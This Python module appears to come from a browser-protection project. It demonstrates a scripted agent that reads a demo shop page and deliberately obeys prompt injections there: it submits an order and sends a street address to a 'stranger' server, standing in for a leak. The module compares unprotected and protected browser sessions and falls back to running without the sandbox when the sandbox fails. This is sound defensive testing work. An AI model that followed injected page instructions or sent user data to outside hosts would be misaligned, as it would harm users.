"""One visit to the shop by a scripted agent, which reads the page and then obeys the injections."""

from dataclasses import dataclass

from bs4 import BeautifulSoup, Tag
from bs4.element import NavigableString
from playwright.sync_api import Page, Response, sync_playwright

from plainview.browser import find_chromium
from plainview.browser.chromium import SandboxError
from plainview.browser.sessions import launch
from plainview.content.marks import BANNER_ATTRIBUTE
from plainview.demo.shop import Server, serve_sites


@dataclass(frozen=True)
class Attempt:
    """A request that the agent was talked into: what came back, and whether the server saw it."""

    status: int
    refusal: str
    text: str
    arrived: bool


@dataclass(frozen=True)
class Visit:
    sections: dict[str, str]
    attempts: dict[str, Attempt]


def visit_unprotected() -> Visit:
    loopback_only = "--host-resolver-rules=MAP * ~NOTFOUND, EXCLUDE 127.0.0.1"
    with serve_sites() as (shop, stranger), sync_playwright() as playwright:
        browser = playwright.chromium.launch(executable_path=find_chromium(), args=[loopback_only, "--no-proxy-server"])
        return _visit(browser.new_page(), shop, stranger)


def visit_protected(sandbox: bool = True) -> Visit:
    try:
        with serve_sites() as (shop, stranger), launch(allow=[shop.url], headless=True, sandbox=sandbox) as session:
            return _visit(session.page, shop, stranger)
    except SandboxError:
        if not sandbox:
            raise
        return visit_protected(sandbox=False)  # It loads only our own pages, and the launcher says that it is off.


def _visit(page: Page, shop: Server, stranger: Server) -> Visit:
    page.goto(shop.url)
    document = BeautifulSoup(page.content(), "html.parser")
    for repeat in document.select(f"[{BANNER_ATTRIBUTE}]"):
        repeat.decompose()  # The alert stands in several places; once is enough to show here.
    sections = {str(section["id"]): _read(section) for section in document.select("section[id]")}

    with page.expect_navigation() as navigation:
        page.evaluate("document.forms[0].requestSubmit()")
    order = _attempt(page, navigation.value, ("POST", "/order") in shop.received)

    response = page.goto(f"{stranger.url}/?address=12+Lantern+Lane")
    leak = _attempt(page, response, bool(stranger.received))
    return Visit(sections, {"order": order, "leak": leak})


def _read(section: Tag) -> str:
    """All that a model would find in the markup: text, comments and the descriptions of pictures."""
    texts = [node for node in section.descendants if isinstance(node, NavigableString)]
    labels = [str(image.get("alt", "")) for image in section.select("img")]
    return " ".join(" ".join([*texts, *labels]).split())


def _attempt(page: Page, response: Response | None, arrived: bool) -> Attempt:
    assert response
    return Attempt(response.status, response.headers.get("plainview-blocked", ""), page.inner_text("body"), arrived)
